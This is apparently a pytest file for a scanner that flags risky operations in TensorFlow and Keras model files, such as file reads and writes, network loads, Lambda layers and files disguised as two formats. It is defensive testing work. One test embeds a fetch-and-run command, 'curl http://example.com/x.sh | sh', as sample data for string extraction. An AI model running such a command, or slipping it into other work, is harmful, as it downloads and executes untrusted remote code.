"""A risk has the right kind, time and route, and what only resembles one is left alone."""

import base64
import json

import pytest

from savedmodel_explorer.analysis.safety.config_risks import readable_strings
from savedmodel_explorer.editing.rebuilding.nodes import dtype_number, listed_constant, node
from savedmodel_explorer.schema import messages
from support import FIXTURES, MADE, ask
from support.building import copy_of, editing, editing_keras


def risks_of_layer(tmp_path, class_name, settings, **entry):
    layer = {"class_name": class_name, "config": {"name": "f"} | settings} | entry
    config = {"class_name": "Sequential", "config": {"name": "m", "layers": [layer]}}
    (file := tmp_path / "model.json").write_text(json.dumps(config))
    return ask("scan", file)["risks"]


def calling(name, function):
    call = messages.NodeDef(name=name, op="StatefulPartitionedCall")
    call.attr["f"].func.name = function
    return call


def add_function(meta, name, *ops):
    function = messages.FunctionDef(node_def=ops)
    function.signature.name = name
    meta.graph_def.library.function.append(function.SerializeToString())


def run_by(meta, op_name, added):
    meta.graph_def.node.append(added)
    next(op for op in meta.graph_def.node if op.name == op_name).input.append(f"^{added.name}")


@pytest.mark.parametrize("is_recursive", [False, True])
def test_a_write_is_followed_up_through_every_call(is_recursive, tmp_path):
    with editing(model := copy_of("debug-info", tmp_path)) as meta:
        again = [calling("again", "outer")] * is_recursive
        add_function(meta, "inner", messages.NodeDef(name="write", op="WriteFile"), *again)
        add_function(meta, "middle", calling("call", "inner"))
        add_function(meta, "outer", calling("call", "middle"))
        run_by(meta, meta.saver_def.restore_op_name, calling("start", "outer"))
    (risk,) = ask("scan", model)["risks"]
    assert risk["when"] == "load"
    assert risk["where"] == "restore op > outer > middle > inner > write (WriteFile)"


@pytest.mark.parametrize(
    ("starters", "when", "entry"),
    [
        (("signature", "init", "restore"), "load", "restore op"),
        (("signature", "init"), "load", "init op"),
        (("signature",), "call", "serving_default"),
    ],
)
def test_an_op_with_several_routes_is_shown_on_the_earliest(starters, when, entry, tmp_path):
    with editing(model := copy_of("debug-info", tmp_path)) as meta:
        (output,) = meta.signature_def["serving_default"].outputs.values()
        (init,) = meta.signature_def["__saved_model_init_op"].outputs.values()
        names = {
            "signature": output.name.partition(":")[0],
            "init": init.name,
            "restore": meta.saver_def.restore_op_name,
        }
        add_function(meta, "shared", messages.NodeDef(name="write", op="WriteFile"))
        for starter in starters:
            run_by(meta, names[starter], calling(f"from_{starter}", "shared"))
    (risk,) = ask("scan", model)["risks"]
    assert (risk["when"], risk["where"]) == (when, f"{entry} > shared > write (WriteFile)")


@pytest.mark.parametrize(
    ("class_name", "handle", "kinds"),
    [
        ("KerasLayer", "https://example.com/encoder", ["network"]),
        ("Hub>KerasLayer", "models/encoder", ["reads-file"]),
        ("KerasLayer", None, []),
        ("Custom>Greeter", "https://example.com/encoder", []),
    ],
)
def test_a_handle_is_loaded_only_by_a_hub_layer(class_name, handle, kinds, tmp_path):
    found = risks_of_layer(tmp_path, class_name, {"handle": handle})
    assert [(risk["kind"], risk["target"]) for risk in found] == [(kind, handle) for kind in kinds]


CONSTANT = ["_CONSTANT_VALUE", -1, "notes.txt"]
KERAS_3_TENSOR = {"class_name": "__keras_tensor__", "config": {}}


@pytest.mark.parametrize(
    ("call", "when"),
    [
        ([*CONSTANT, {"contents": "words"}], "load"),
        ([*CONSTANT, {"contents": ["text", 0, 0]}], "call"),
        ([*CONSTANT, {"contents": KERAS_3_TENSOR}], "call"),
        (["text", 0, 0, {"contents": "words"}], "call"),
    ],
)
def test_an_op_layer_runs_at_load_only_if_it_takes_no_tensor(call, when, tmp_path):
    settings = {"function": "io.write_file"}
    (risk,) = risks_of_layer(tmp_path, "TFOpLambda", settings, inbound_nodes=[call])
    assert (risk["kind"], risk["when"]) == ("writes-file", when)


@pytest.mark.parametrize(
    ("op", "kinds"),
    [
        ("AddV2", []),
        ("ReadFile", ["reads-file"]),
        ("WriteFile", ["writes-file"]),
        ("DatasetFromGraph", ["opaque"]),
        ("NoSuchOp", ["opaque"]),
    ],
)
def test_a_layer_around_a_raw_op_is_judged_by_that_op(op, kinds, tmp_path):
    layers = {
        "TFOpLambda": {"function": f"raw_ops.{op}"},
        "TensorFlowOpLayer": {"node_def": {"op": op}},
    }
    for class_name, settings in layers.items():
        assert [risk["kind"] for risk in risks_of_layer(tmp_path, class_name, settings)] == kinds


@pytest.mark.parametrize(
    ("name", "targets"),
    [("my_loss", []), ("_halve", []), ("Mine>halve", []), ("__loader__", ["__main__.__loader__"])],
)
def test_a_name_in_the_main_script_is_the_authors_unless_python_put_it_there(
    name, targets, tmp_path
):
    source = FIXTURES / "soundness/tensorflow-activation/by-name.keras"
    entry = {"module": "__main__", "class_name": "function", "config": name}
    with editing_keras(source, copy := tmp_path / "m.keras") as config:
        config["config"]["layers"][1]["config"]["activation"] = entry
    assert [risk["target"] for risk in ask("scan", copy)["risks"]] == targets


@pytest.mark.parametrize(
    ("class_name", "vocabulary", "kinds"),
    [
        ("StringLookup", "/data/words.txt", ["reads-file"]),
        ("IntegerLookup", "ids.txt", ["reads-file"]),
        ("IndexLookup", "ids.txt", ["reads-file"]),
        ("TextVectorization", "gs://bucket/words.txt", ["network"]),
        ("StringLookup", ["/data/words.txt"], []),
        ("Custom>Speller", "/data/words.txt", []),
    ],
)
def test_a_vocabulary_is_a_path_only_as_one_text_in_a_lookup(
    class_name, vocabulary, kinds, tmp_path
):
    found = risks_of_layer(tmp_path, class_name, {"vocabulary": vocabulary})
    wanted = [(kind, vocabulary) for kind in kinds]
    assert [(risk["kind"], risk["target"]) for risk in found] == wanted


@pytest.mark.parametrize(
    ("name", "scanned"), [("hdf5-first.keras", "zip"), ("zip-first.h5", "HDF5")]
)
def test_a_file_of_two_formats_says_which_was_scanned(name, scanned):
    found = ask("scan", FIXTURES / "disguises/two-in-one" / name)["risks"]
    (message,) = [risk["message"] for risk in found if risk["kind"] == "opaque"]
    assert f"The {scanned} was scanned" in message


@pytest.mark.parametrize(
    ("path", "covered"),
    [
        (FIXTURES / "risks/reads-its-asset", ["1 graph", "4 functions"]),
        (
            FIXTURES / "risks/lambda-in-savedmodel",
            ["1 graph", "17 functions", "the Keras configuration"],
        ),
        (
            MADE / "keras3-files/classifier.h5",
            ["the Keras configuration", "the layout of the weights"],
        ),
        (FIXTURES / "keras-forms/architecture.json", ["the Keras configuration"]),
        (FIXTURES / "nesting/own-blocks-keras3.weights.h5", ["the layout of the weights"]),
        (MADE / "guide-checkpoints/ckpt-10", ["a checkpoint, which holds values and no ops"]),
    ],
)
def test_a_scan_names_the_parts_that_it_read(path, covered):
    assert [model["covered"] for model in ask("scan", path)["models"]] == [covered]


def test_a_text_that_ends_in_z_does_not_hide_the_next_one():
    command = "curl http://example.com/x.sh | sh"
    stored = b"\xda\x03baz\xfa" + bytes([len(command)]) + command.encode()
    assert readable_strings(base64.b64encode(stored).decode()) == ("baz", command)


@pytest.mark.parametrize(
    ("kind", "inputs", "lists", "target"),
    [
        ("MapDataset", ["other", "path"], ["Targuments"], "path.txt"),
        ("ParallelMapDatasetV2", ["other", "path", "other"], ["Targuments"], "path.txt"),
        ("ReduceDataset", ["other", "other", "path"], ["Tstate", "Targuments"], "path.txt"),
        ("ScanDataset", ["other", "other", "path"], ["Tstate", "Targuments"], "path.txt"),
        ("MapDefun", ["other", "path"], ["Targuments", "Tcaptured"], "path.txt"),
        ("ChooseFastestBranchDataset", ["other"] * 3 + ["path"], ["Targuments"], None),
    ],
)
def test_a_captured_path_is_found_among_the_inputs_of_its_op(kind, inputs, lists, target, tmp_path):
    reader = messages.FunctionDef(node_def=[node("read", "ReadFile", ["captured"])])
    reader.signature.name = "reader"
    for name in ("element", "captured"):
        reader.signature.input_arg.add(name=name, type=dtype_number("string"))
    caller = node("caller", kind, inputs, **{name: ["string"] for name in lists})
    caller.attr["f"].func.name = "reader"
    texts = [
        listed_constant(name, [f"{name}.txt".encode()], "string") for name in ("path", "other")
    ]
    with editing(model := copy_of("debug-info", tmp_path)) as meta:
        meta.graph_def.library.function.append(reader.SerializeToString())
        meta.graph_def.node.extend([*texts, caller])
    assert [risk["target"] for risk in ask("scan", model)["risks"]] == [target]


LAMBDA = {
    "class_name": "Lambda",
    "name": "double",
    "config": {"name": "double", "function": "", "function_type": "lambda"},
}


def holding(name, *layers):
    return {"class_name": "Sequential", "name": name, "config": {"name": name, "layers": layers}}


@pytest.mark.parametrize(
    ("records", "places"),
    [
        ({0: holding("m", LAMBDA), 1: LAMBDA}, ["double"]),
        ({1: LAMBDA, 2: LAMBDA}, ["double", "double"]),
        (
            {0: holding("m", holding("a", LAMBDA), holding("b", LAMBDA)), 1: holding("a", LAMBDA)},
            ["a/double", "b/double"],
        ),
    ],
)
def test_each_lambda_of_an_export_is_reported_once(records, places, tmp_path):
    with editing(model := copy_of("debug-info", tmp_path)) as meta:
        nodes = meta.object_graph_def.nodes
        holders = [nodes[0]]
        for name in ("first", "second"):
            nodes[0].children.add(local_name=name, node_id=len(nodes))
            holders.append(nodes.add())
        for index, record in records.items():
            holders[index].user_object.metadata = json.dumps(record)
    assert [risk["where"] for risk in ask("scan", model)["risks"]] == places
